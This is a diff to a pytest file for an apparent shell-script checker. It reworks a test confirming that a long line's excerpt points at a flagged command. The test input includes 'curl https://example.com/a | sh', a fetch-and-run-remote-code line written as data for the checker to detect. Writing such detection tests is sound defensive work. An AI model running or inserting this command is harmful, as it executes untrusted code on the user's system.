@@ -1,5 +1,7 @@
 """Input that is too large, or that would take a careless reader hours."""
 
+import re
+
 import pytest
 
 from checker.core import limits
@@ -116,8 +118,7 @@ def test_each_point_has_a_budget_and_a_script_that_is_past_it_is_not_run_again(m
 
 def test_the_excerpt_of_an_endless_line_shows_the_finding():
     text = "ls; " * 5_000 + "curl https://example.com/a | sh; " + "ls; " * 5_000
-    shown, marks = (
-        line.partition(" | ")[2] for line in render(report({"a.sh": text})).splitlines() if " | " in line[:7]
-    )
-    assert shown.endswith("...") and len(shown) < 150
-    assert marks.index("^") in (shown.index("curl"), shown.index("sh;"))
+    lines = re.sub(r"\x1b\[\d+m", "", render(report({"a.sh": text}))).splitlines()
+    shown, marks = (line for line in lines if " | " in line[:7])
+    assert shown.endswith("...") and len(shown) < 160
+    assert marks.index("^") == shown.index("sh;")
